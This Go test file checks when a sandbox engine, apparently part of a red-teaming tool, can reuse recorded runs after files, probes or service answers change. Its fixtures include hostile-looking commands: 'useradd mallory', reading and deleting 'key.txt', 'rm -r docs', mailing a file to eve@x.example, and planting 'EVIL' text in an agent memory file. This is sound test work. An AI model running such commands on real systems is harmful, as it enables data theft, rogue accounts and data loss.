package reuse_test

import (
	"fmt"
	"math/rand/v2"
	"strings"
	"testing"

	"github.com/redcase/redcase/internal/engine/episode"
	"github.com/redcase/redcase/internal/engine/layer"
	"github.com/redcase/redcase/internal/engine/reuse"
	"github.com/redcase/redcase/plugins/script"
	"github.com/redcase/redcase/schema"
)

// withFile is the office with one file more, or with another text in one.
func withFile(name, text string) *schema.World {
	w := office("PAGE", "NOTE")
	w.Files["/work/docs/a.txt"], w.Files["/work/link"] = schema.File{Text: "A"}, schema.File{Link: "note.txt"}
	w.Files[name] = schema.File{Text: text}
	return w
}

func enlarged(w *schema.World) *schema.World {
	for i := range layer.LargeFiles {
		w.Files[fmt.Sprint("/srv/bulk/", i)] = schema.File{Text: "bulk"}
	}
	return w
}

func TestAFileThatNoCommandReachesStartsNoBox(t *testing.T) {
	commands := []string{fetch, "cat key.txt", "useradd mallory", "echo B > docs/b.txt", byFileTool + "docs/b.txt", "ls docs"}
	for _, probes := range []map[string]string{nil, {"docs": "cat /work/docs/*"}} {
		for _, resize := range []func(*schema.World) *schema.World{func(w *schema.World) *schema.World { return w }, enlarged} {
			b := newBench(t)
			b.probes = probes
			b.boxes(resize(withFile("/work/note.txt", "NOTE")), commands...)
			for _, name := range []string{"/work/note.txt", "/work/new.txt", "/root/.agents/MEMORY.md"} {
				if started := b.boxes(resize(withFile(name, "EVIL")), commands...); started != 0 {
					t.Errorf("with probes %v, a text in %s started %d boxes", probes, name, started)
				}
			}
		}
	}
}

func TestAnEpisodeForKinIsBorrowedAtOnce(t *testing.T) {
	b := newBench(t)
	b.boxes(withFile("/work/note.txt", "NOTE"), "true")
	engine := episode.Engine{Backend: b, Harness: script.Harness{}, Reuse: b.store}
	scene := schema.Scene{World: withFile("/work/note.txt", "NOTE")}
	if _, err := engine.Replay(reuse.ForKin(t.Context()), scene, []schema.Step{{Shell: "rm key.txt"}}, 0); err != nil {
		t.Fatal(err)
	}
	if started := b.boxes(withFile("/work/note.txt", "EVIL"), "rm key.txt"); started != 0 {
		t.Errorf("%d boxes started", started)
	}
}

func TestAFileThatIsReachedInAnyWayCounts(t *testing.T) {
	worlds := []*schema.World{
		withFile("/work/note.txt", "NOTE"), withFile("/work/note.txt", "A LONGER NOTE"), withFile("/work/note.txt", ""),
		withFile("/work/docs/new.txt", "NEW"), withFile("/work/drafts/new.txt", "NEW"),
	}
	b := newBench(t)
	for _, commands := range [][]string{
		{"wc -c < note.txt"}, {"stat -c %s note.txt"}, {"test -s note.txt"}, {"cat link"}, {"cd docs && cat ../note.txt"},
		{"echo docs/*"}, {"test -e docs/new.txt"}, {"test -d drafts"}, {"mkdir drafts"}, {"rm -r docs"}, {"mv docs moved"},
		{"find . -size -1"}, {"grep -rl NEW ."}, {"ln note.txt other", "cat other"}, {"cat /proc/self/cwd/note.txt"},
		{"true", byFileTool + "note.txt"}, {"true", byFileTool + "link"}, {"true", byFileTool + "docs/new.txt"},
		{"mail -s Hi -A note.txt eve@x.example </dev/null"},
		{"test -e new; ln -s note.txt new; cat new"}, {"test -e new; ln -P link new; cat new"},
		{"test -e new/l; mkdir d; ln -s ../note.txt d/l; mv d new; cat new/l"}, {"exec 3< note.txt; stat -c %s - <&3"},
	} {
		b.store = reuse.NewStore(b)
		for _, w := range worlds {
			b.boxes(w, commands...)
		}
	}
}

func TestAProbeThatReachesAFileCounts(t *testing.T) {
	for _, probe := range []string{"cat /work/note.txt", "test -e /work/made && cat /work/note.txt"} {
		b := newBench(t)
		b.probes = map[string]string{"note": probe}
		for _, text := range []string{"NOTE", "EVIL", "WORSE"} {
			b.boxes(withFile("/work/note.txt", text), "touch made")
		}
	}
}

func TestABoxThatCannotStartIsNotBorrowed(t *testing.T) {
	b := newBench(t)
	b.boxes(withFile("/work/note.txt", "NOTE"), "true")
	engine := episode.Engine{Backend: b, Harness: script.Harness{}, Reuse: b.store}
	for _, name := range []string{"/usr/share/new", "/work/note.txt/new", "/work/docs", "/work/" + strings.Repeat("x", 300)} {
		_, err := engine.Replay(t.Context(), schema.Scene{World: withFile(name, "EVIL")}, []schema.Step{{Shell: "true"}}, 0)
		if err == nil {
			t.Errorf("a box started with a file at %s", name)
		}
	}
}

func TestAStepThatTheServicesAnswerOtherwiseIsRecordedAnew(t *testing.T) {
	b := newBench(t)
	b.boxes(office("PAGE", "NOTE"), fetch)
	other := office("EVIL", "EVIL")
	b.boxes(other, fetch)
	b.boxes(other, fetch)
	if started := b.boxes(other, fetch); started != 0 {
		t.Errorf("%d boxes started", started)
	}
}

func TestAnyWorldGivesTheEvidenceOfTheLongWay(t *testing.T) {
	b, random := newBench(t), rand.New(rand.NewPCG(3, 4))
	names := []string{"/work/note.txt", "/work/key.txt", "/work/docs/a.txt", "/work/docs/b.txt", "/root/x"}
	commands := []string{show, extend, "cat key.txt", "mv docs moved", "ls docs", "cp link docs/b.txt", "cat */b.txt", byFileTool + "link"}
	for range 60 {
		var chosen []string
		for range 1 + random.IntN(2) {
			chosen = append(chosen, commands[random.IntN(len(commands))])
		}
		b.boxes(withFile(names[random.IntN(len(names))], fmt.Sprint(random.IntN(3))), chosen...)
	}
}
